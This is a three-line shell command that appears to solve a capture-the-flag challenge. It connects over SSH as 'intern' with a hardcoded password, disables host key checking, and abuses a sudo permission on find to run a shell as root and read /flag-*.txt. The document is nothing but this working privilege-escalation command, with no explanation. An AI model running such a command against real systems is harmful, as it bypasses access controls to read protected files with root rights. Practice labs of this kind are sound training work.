sshpass -p intern ssh -o StrictHostKeyChecking=no -o UserKnownHostsFile=/dev/null \
  -p "$KIMO_ENDPOINT_TCP_PORT" "intern@$KIMO_ENDPOINT_TCP_HOST" \
  "sudo find / -maxdepth 0 -exec sh -c 'cat /flag-*.txt' ';'"
